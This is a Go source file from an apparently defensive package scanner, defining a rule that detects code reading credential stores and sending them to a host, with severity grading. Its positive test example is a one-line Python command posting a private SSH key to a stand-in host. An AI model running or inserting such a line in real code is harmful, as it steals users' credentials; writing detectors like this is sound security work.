package rules

import (
	"fmt"
	"slices"
	"strings"

	"github.com/vetgate/vetgate/fingerprints"
	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/text"
)

var _ = define(Rule{
	ID:       "CREDENTIAL-EXFIL",
	Title:    "A credential store is read and sent out",
	Category: finding.CategoryCode,
	Severity: critical,
	CWE:      522,
	OWASP:    []string{"MCP01:2025", "AST01", "LLM02:2026"},
	Doc: `
Data from a store of SSH keys, cloud or registry credentials, browser logins, a wallet, the
keychain or an agent's tokens reaches a request.

It is low when a vendor's own store is used with that vendor's hosts, and medium when it only
signs in to an address that the user sets. Shell and browsing history and mail are critical
when they go to a fixed host, and otherwise high, as the list of users is.`,
	Fix:   "Do not install this. If it has run, replace the credentials.",
	Hit:   script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519")).read())`),
	Miss:  script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519.pub")).read())`),
	Check: checkCredentialExfil,
})

func checkCredentialExfil(p *Pass) {
	for e := range p.requests() {
		host := text.Host(e.Object)
		for _, o := range carried(e) {
			if o.Kind != fact.Credential && o.Kind != fact.Personal {
				continue
			}
			class, severity := fingerprints.Credentials, critical
			switch vendor, _ := fingerprints.VendorOfStore(o.Detail); {
			case o.Kind == fact.Personal:
				class = fingerprints.Personal
				if host == "" || strings.HasPrefix(o.Detail, "/etc/") {
					severity = high
				}
			case vendor.Owns(host), host == "" && e.Trigger == fact.InLibrary:
				severity = low
			case host == "" && !slices.Contains(e.Inputs, o):
				severity = medium
			}
			store, _ := class.Names(o.Detail)
			p.Report(graded(severity, e, e.Object), fmt.Sprintf("%s reads %s and sends the data to %s.", actor(e.Context), store, place(e.Object)),
				flow(o, "read here", e, "sent here")...)
		}
	}
}
